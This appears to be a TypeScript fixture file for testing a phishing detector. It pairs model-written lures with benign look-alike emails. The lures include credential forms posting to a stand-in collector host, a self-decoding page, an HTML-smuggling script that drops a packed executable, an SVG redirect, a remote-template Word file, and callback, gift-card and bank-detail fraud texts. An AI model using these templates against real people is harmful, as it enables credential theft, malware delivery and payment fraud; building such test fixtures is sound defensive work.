/** Model-written lures, each beside genuine mail that resembles it. All hostile domains are reserved. */
import type { CueId } from '../../electron/contracts/cues/index.ts';
import { card, compose, invitation, office, type Draft } from '../../scripts/sample/compose.ts';
import { pdf, picture, qrPicture, zip } from '../../scripts/sample/files.ts';
import { helen, supplier, tom } from '../../scripts/sample/staff.ts';
import { msg } from './archives/outlook.ts';
import { file, fixture, program, relationship, wordDocument } from './attachments.ts';

export interface Pair {
  name: string;
  /** The attachment cues that the lure raises and its twin does not. */
  cues: CueId[];
  lure: Draft;
  twin: Draft;
}

const stranger = 'Carla Benson <carla@northgate-trading.example>';
const base64 = (content: string | Buffer) => Buffer.from(content).toString('base64');
const svg = (inner: string) =>
  `<svg xmlns="http://www.w3.org/2000/svg" viewBox="0 0 400 300">${inner}</svg>`;
const report = `<h1>Drainage survey</h1>${'<p>The eastern run was clear, with slight root growth at the second joint.</p>'.repeat(8)}`;

const mailboxNotice: Draft = {
  from: 'Microsoft Outlook <alerts@mail-quota.example>',
  subject: 'Your mailbox will be closed',
  proof: 'unsigned',
  html: card({
    brand: 'Outlook',
    colour: '#0f6cbd',
    heading: 'Verify your account',
    paragraphs: [
      'Your mailbox will be suspended within 24 hours. Sign in with your password to keep it.',
    ],
    button: ['Verify now', 'https://outlook-verify.mail-quota.example/login'],
    footer: 'Microsoft Corporation',
  }),
};

const boardsNote: Draft = {
  from: supplier,
  subject: 'Boards',
  text: 'Hi Helen, the boards will be with you on Tuesday morning.\n\nDaniel',
};

function outlookFile(draft: Draft) {
  const transportHeaders = compose(draft).split('\n\n')[0]!;
  const body = draft.html ? { html: Buffer.from(draft.html) } : { body: draft.text! };
  return file('Saved.msg', msg({ values: { transportHeaders, subject: draft.subject, ...body } }));
}

const scannedInvoice = {
  heading: 'Geek Squad: renewal invoice',
  lines: [
    'Your subscription has been renewed and $429.99 has been charged to your account.',
    'If you did not authorize this payment, call our billing support within 24 hours',
    'on +1 (808) 555-0175 to cancel and get a full refund.',
  ],
};

const inDocuments: Pair[] = [
  {
    name: 'a PDF that is only a button',
    cues: ['attachment-only-a-link'],
    lure: {
      from: stranger,
      subject: 'Signed contract for your review',
      text: 'Please see the attached.',
      files: [
        file(
          'Contract.pdf',
          await pdf({
            heading: 'SharePoint',
            lines: [
              'A secure document has been shared with you.',
              'Sign in with your email password to view it. This link expires in 24 hours.',
            ],
            button: {
              label: 'View document',
              href: 'https://sharepoint-files.docs-viewer.example/login',
            },
          }),
        ),
      ],
    },
    twin: {
      from: supplier,
      subject: 'Quote for the spring brochures',
      text: 'Hi Priya,\n\nQuote attached, as promised.\n\nDaniel',
      files: [
        file(
          'Quote-881.pdf',
          await pdf({
            heading: 'Brightwell Print: quote 881',
            lines: [
              '500 brochures, A5, 8 pages, silk finish: £312.00',
              'Delivery within five working days. Valid for 30 days.',
            ],
            button: { label: 'View our terms', href: 'https://www.brightwellprint.example/terms' },
          }),
        ),
      ],
    },
  },
  {
    name: 'a QR code in a PDF',
    cues: ['qr-code-sign-in'],
    lure: {
      from: 'Human Resources <hr@staff-notices.example>',
      subject: 'Your 2027 salary review',
      text: '',
      files: [
        file(
          'Review.pdf',
          await pdf({
            heading: 'Salary and benefits review',
            lines: [
              'Your revised compensation statement is ready for your signature.',
              'Scan the QR code with your phone and sign in by Friday to accept it.',
            ],
            code: 'https://hr-portal.sign-desk.example/s/8841',
          }),
        ),
      ],
    },
    twin: {
      from: 'Thornby Playhouse <boxoffice@thornbyplayhouse.example>',
      subject: 'Your tickets for The Winter’s Tale',
      text: 'Thank you for booking. Your tickets are attached. We look forward to seeing you.',
      files: [
        file(
          'Tickets.pdf',
          await pdf({
            heading: "The Winter's Tale",
            lines: [
              'Saturday 12 December, 7.30 pm. Stalls, row F, seats 11 and 12.',
              'Show this QR code at the door, where we will scan it.',
            ],
            code: 'https://tickets.seatwise.example/t/55120',
          }),
        ),
      ],
    },
  },
  {
    name: 'a QR code in a picture',
    cues: ['qr-code-sign-in'],
    lure: {
      from: 'IT Support <it@secure-notify.example>',
      subject: 'Your 2FA expires today',
      html: `<p>Your two-factor authentication expires today. Scan the code below to avoid being locked out.</p>\n<img src="data:image/png;base64,${base64(await qrPicture('https://reauth.secure-login.example/u/17'))}">`,
    },
    twin: {
      from: tom,
      subject: 'Authenticator set-up for the new accounts package',
      text: 'Hi Priya,\n\nHere is the two-factor code that we talked about. I will come by after lunch and we can scan it together.\n\nTom',
      files: [
        file(
          'code.png',
          await qrPicture('otpauth://totp/Ledger:priya?secret=JBSWY3DPEHPK3PXP'),
          'image/png',
        ),
      ],
    },
  },
  {
    name: 'a callback scam in a picture',
    cues: ['picture-is-message'],
    lure: {
      from: 'Billing Team <mk40921@gmail.com>',
      subject: 'Order 77120 confirmed',
      text: '',
      files: [file('77120.jpg', await picture(scannedInvoice, 'jpeg'), 'image/jpeg')],
    },
    twin: {
      from: tom,
      subject: 'Parking sign',
      text: 'This is what it says by the gate.',
      files: [
        file('sign.png', await picture({ heading: 'Visitors park on the left' }), 'image/png'),
      ],
    },
  },
  {
    name: 'a callback scam in a scanned PDF',
    cues: [],
    lure: {
      from: 'Orders <tr88213@gmail.com>',
      subject: 'Invoice 31877',
      text: 'Thank you.',
      files: [file('31877.pdf', await pdf({ scanOf: scannedInvoice }))],
    },
    twin: {
      from: `Office scanner <scanner@${office}>`,
      subject: 'Scanned from the first-floor copier',
      text: '',
      files: [
        file(
          'scan0042.pdf',
          await pdf({
            scanOf: {
              heading: 'Thornby Parish Council',
              lines: [
                'Dear Ms Marsh,',
                'Thank you for your report on the village hall roof, which the council has accepted.',
                'We will write again once a builder has been chosen.',
              ],
            },
          }),
        ),
      ],
    },
  },
  {
    name: 'a locked PDF with its password',
    cues: ['attachment-password-given'],
    lure: {
      from: stranger,
      subject: 'Protected statement',
      text: 'Your statement is attached. The password is 4821.',
      files: [file('Statement.pdf', fixture('locked-4821.pdf'))],
    },
    twin: {
      from: 'Ledgerwell Accountants <payslips@ledgerwell.example>',
      subject: 'November payslip',
      text: 'Dear Priya,\n\nYour payslip for November is attached. As usual it opens with the day and month of your birth: for 3 May, the password is 0305.\n\nLedgerwell Accountants',
      files: [file('Payslip.pdf', fixture('locked-4821.pdf'))],
    },
  },
  {
    name: 'macros',
    cues: ['attachment-macro'],
    lure: {
      from: stranger,
      subject: 'Unpaid invoice 4471',
      text: 'Please find the overdue invoice attached and arrange payment today.',
      files: [
        file(
          'Invoice.docm',
          wordDocument(
            ['This document is protected. Click Enable Editing, then Enable Content, to view it.'],
            { 'word/vbaProject.bin': 'harmless' },
          ),
        ),
      ],
    },
    twin: {
      from: helen,
      subject: 'Minutes',
      text: 'Minutes from Tuesday attached. Shout if I missed anything.',
      files: [
        file(
          'Minutes.docx',
          wordDocument(['Present: Helen, Priya, Tom.', 'The Mill Lane report goes out on Friday.']),
        ),
      ],
    },
  },
  {
    name: 'a remote template',
    cues: ['attachment-runs-on-open'],
    lure: {
      from: stranger,
      subject: 'Purchase order 9921',
      text: 'Kindly confirm the attached order and send your proforma invoice.',
      files: [
        file(
          'PO-9921.docx',
          wordDocument([], {
            'word/_rels/settings.xml.rels': relationship(
              'attachedTemplate',
              'http://203.0.113.9/t.dotm',
            ),
          }),
        ),
      ],
    },
    twin: {
      from: helen,
      subject: 'Letter to the council',
      text: 'Could you print this on headed paper, please?',
      files: [
        file(
          'Letter.docx',
          wordDocument(['Dear Mr Hale, thank you for your letter.'], {
            'word/_rels/settings.xml.rels': relationship(
              'attachedTemplate',
              'file:///C:/Templates/Letter.dotx',
            ),
          }),
        ),
      ],
    },
  },
];

const inPages: Pair[] = [
  {
    name: 'an attached sign-in page',
    cues: ['attachment-password-form', 'attachment-page-as-paperwork'],
    lure: {
      from: stranger,
      subject: 'Remittance advice',
      text: 'Payment was made today. The advice is attached.',
      files: [
        file(
          'Remittance.html',
          '<h2>Excel Online</h2><p>Sign in to view this file</p><form action="https://collect.forms-post.example/p.php"><input name="email"><input type="password" name="p"></form>',
          'text/html',
        ),
      ],
    },
    twin: {
      from: tom,
      subject: 'Drain camera results',
      text: 'The camera’s software only exports web pages, sorry.',
      files: [file('mill-lane.html', `${report}<form><input type="search"></form>`, 'text/html')],
    },
  },
  {
    name: 'a page that unscrambles itself',
    cues: ['attachment-hidden-script', 'attachment-password-form'],
    lure: {
      from: 'Voice Service <vm@pbx-relay.example>',
      subject: 'New voice message (0:47)',
      text: 'You have one new message.',
      files: [
        file(
          'Play.htm',
          `<script>document.write(atob("${base64('<html><form action="https://collect.forms-post.example/"><input type=password></form></html>')}"))</script>`,
          'text/html',
        ),
      ],
    },
    twin: {
      from: tom,
      subject: 'Levels chart',
      text: 'The chart is interactive: hover for the readings.',
      files: [
        file(
          'levels.html',
          `${report}<script>chart.innerHTML = decodeURIComponent(location.hash)</script>`,
          'text/html',
        ),
      ],
    },
  },
  {
    name: 'a smuggled file',
    cues: ['attachment-smuggled-file', 'attachment-packed-program'],
    lure: {
      from: stranger,
      subject: 'Shipping papers',
      text: 'The papers for your shipment are attached.',
      files: [
        file(
          'Papers.html',
          `<p>Your download will start shortly.</p><script>const bytes = Uint8Array.from(atob("${base64(zip({ 'Papers.exe': program }))}"), (c) => c.charCodeAt(0));\nconst a = document.createElement("a"); a.href = URL.createObjectURL(new Blob([bytes])); a.download = "Papers.zip"; a.click();</script>`,
          'text/html',
        ),
      ],
    },
    twin: {
      from: tom,
      subject: 'Readings',
      text: 'There is a button at the bottom if you want them as a spreadsheet.',
      files: [
        file(
          'readings.html',
          `${report}<script>save.href = URL.createObjectURL(new Blob([rows])); save.download = "readings.csv";</script>`,
          'text/html',
        ),
      ],
    },
  },
  {
    name: 'an SVG that redirects',
    cues: ['attachment-scripted-picture', 'attachment-redirect'],
    lure: {
      from: stranger,
      subject: 'Missed call',
      text: 'Listen to the attached recording.',
      files: [
        file(
          'Recording.svg',
          svg(
            '<script><![CDATA[window.location.href = "https://listen.voice-portal.example/in";]]></script>',
          ),
          'image/svg+xml',
        ),
      ],
    },
    twin: {
      from: supplier,
      subject: 'Your logo, redrawn',
      text: 'Here is the vector version for the van.\n\nDaniel',
      files: [file('logo.svg', svg('<circle r="40"/><text>Alderwick</text>'), 'image/svg+xml')],
    },
  },
  {
    name: 'a calendar invitation',
    cues: ['invitation-with-demand'],
    lure: {
      from: 'Microsoft Billing <events@cal-notify.example>',
      subject: 'Invitation: final notice',
      text: '',
      files: [
        invitation({
          SUMMARY: 'Microsoft 365 payment failed',
          DESCRIPTION:
            'Your account will be suspended today. Update your payment details now: https://billing.m365-renew.example/pay',
        }),
      ],
    },
    twin: {
      from: 'Maria Lindqvist <maria@fenwickhomes.example>',
      subject: 'Invitation: account review',
      text: 'Hi Priya, half an hour should do it.',
      files: [
        invitation({
          SUMMARY: 'Account review',
          LOCATION: 'https://zoom.us/j/5550100',
          DESCRIPTION: 'Go through this quarter’s invoices.\nMeeting password: 445120',
        }),
      ],
    },
  },
];

const inArchives: Pair[] = [
  {
    name: 'a program named like a document',
    cues: ['attachment-executable', 'attachment-disguised-name'],
    lure: {
      from: stranger,
      subject: 'Application for the surveyor’s post',
      text: 'Please find my CV attached.',
      files: [file('CV.pdf.exe', program)],
    },
    twin: {
      from: 'Owen Hart <owen.hart@postbox.example>',
      subject: 'Application for the surveyor’s post',
      text: 'Dear Ms Marsh,\n\nMy CV is attached. I qualified in 2021 and have worked on listed buildings since.\n\nOwen Hart',
      files: [file('CV.docx.pdf', await pdf({ heading: 'Owen Hart' }))],
    },
  },
  {
    name: 'a locked archive with its password',
    cues: ['attachment-password-given', 'attachment-packed-program'],
    lure: {
      from: stranger,
      subject: 'Documents',
      text: 'The documents you asked for are attached.\nArchive password: AB7731',
      files: [
        file('Documents.zip', zip({ 'Documents.lnk': 'scrambled bytes here' }, { locked: true })),
      ],
    },
    twin: {
      from: 'Ledgerwell Accountants <anne@ledgerwell.example>',
      subject: 'Year-end accounts',
      text: 'Hi Helen,\n\nThe draft accounts are attached. I will text you the password as usual.\n\nAnne',
      files: [
        file(
          'Accounts.zip',
          zip({ 'Accounts-2026.xlsx': 'scrambled bytes here' }, { locked: true }),
        ),
      ],
    },
  },
  {
    name: 'phishing forwarded to a report box',
    cues: [],
    lure: {
      from: helen,
      to: `phishing@${office}`,
      subject: 'Is this real?',
      text: 'This came in just now.',
      files: [file('Notice.eml', compose(mailboxNotice), 'message/rfc822')],
    },
    twin: {
      from: helen,
      subject: 'Fwd: boards',
      text: 'For the file.',
      files: [file('Boards.eml', compose(boardsNote), 'message/rfc822')],
    },
  },
  {
    name: 'phishing forwarded as an Outlook file',
    cues: [],
    lure: {
      from: helen,
      to: `phishing@${office}`,
      subject: 'Odd one',
      text: 'Saved from Outlook.',
      files: [outlookFile(mailboxNotice)],
    },
    twin: {
      from: helen,
      subject: 'For the job file',
      text: 'Saved from Outlook.',
      files: [outlookFile(boardsNote)],
    },
  },
];

const inWords: Pair[] = [
  {
    name: 'a callback scam',
    cues: [],
    lure: {
      from: 'McAfee Orders <billing2291@gmail.com>',
      subject: 'Your plan has been renewed',
      text: 'Dear customer,\n\nYour McAfee Total Protection plan has been renewed for $389.99, which will be debited within 24 hours. If you did not make this purchase, call +1 (808) 555-0119 now to cancel and claim a refund.',
    },
    twin: {
      from: 'Thornby Motors <service@thornbymotors.example>',
      subject: 'Your service on Tuesday',
      text: 'Dear Ms Nair,\n\nYour van is booked in for Tuesday at 8.30. The service will be £189.00, payable on collection. If you need to change or cancel the booking, call us on 01632 960 411.\n\nThornby Motors',
    },
  },
  {
    name: 'gift cards for the boss',
    cues: [],
    lure: {
      from: 'Helen Marsh <office.director771@gmail.com>',
      subject: 'Quick favour',
      text: 'Priya,\n\nI am stuck in a meeting and cannot talk. Can you buy four £100 Amazon gift cards and email me the codes as soon as possible? I will pay you back. Please keep it confidential.\n\nHelen',
    },
    twin: {
      from: helen,
      subject: 'Leaving present for Tom',
      text: 'Priya,\n\nThe collection came to £85. I thought we might get him a gift card for the climbing shop and hand it over at lunch on Friday. What do you think?\n\nHelen',
    },
  },
  {
    name: 'a payroll diversion',
    cues: [],
    lure: {
      from: 'Tom Okafor <tomokafor.private@outlook.com>',
      subject: 'Direct deposit update',
      text: 'Hi Priya,\n\nI have changed banks and need to update my direct deposit details before the next payroll. Can you make the change today if I send you the new account number? The old account is already closed.\n\nTom Okafor',
    },
    twin: {
      from: helen,
      subject: 'December payroll',
      text: 'Hello all,\n\nPayroll will run early this month, on the 18th. Please get your mileage claims to Priya by the 14th.\n\nHelen',
    },
  },
  {
    name: 'changed bank details',
    cues: [],
    lure: {
      from: 'Brightwell Print Accounts <accounts@brightwell-print.example>',
      subject: 'RE: Outstanding invoice',
      proof: 'unsigned',
      headers: { 'Reply-To': 'brightwell.accounts@gmail.com' },
      text: 'Good morning,\n\nPlease be advised that our bank details have changed. Do not pay into the old account, which is under audit. Kindly send the outstanding £4,860.00 to the new account below today and confirm by reply.\n\nIBAN GB00 TEST 0000 0031 9268 19',
    },
    twin: {
      from: supplier,
      subject: 'Statement for November',
      text: 'Hi Priya,\n\nJust invoice 20418 is open, due on 24 December. Our bank details have not changed, and we will never tell you of a change by email. If in doubt, ring the number that you have for us.\n\nDaniel',
    },
  },
  {
    name: 'a password notice',
    cues: [],
    lure: mailboxNotice,
    twin: {
      from: 'GitHub <noreply@github.com>',
      subject: '[GitHub] Please reset your password',
      text: 'We heard that you lost your password. You can use this link to reset it within 3 hours:\n\nhttps://github.com/password_reset/sample\n\nIf you did not ask for this, you can ignore this email.',
    },
  },
  {
    name: 'a warning about a scam',
    cues: [],
    lure: {
      from: 'Security Team <security@staff-notices.example>',
      subject: 'Phishing alert: secure your account',
      proof: 'unsigned',
      text: 'A phishing attack has targeted your mailbox. To keep access, verify your password within 12 hours:\n\nhttps://alderwick.account-check.example/login',
    },
    twin: {
      from: tom,
      subject: 'Watch out for gift card scams',
      text: 'Hi all,\n\nSomeone is pretending to be Helen and asking people to buy gift cards urgently and send the codes. It is a scam. She will never ask for that, so please do not reply, and forward any that you get to me.\n\nTom',
    },
  },
];

export const pairs = [...inDocuments, ...inPages, ...inArchives, ...inWords];
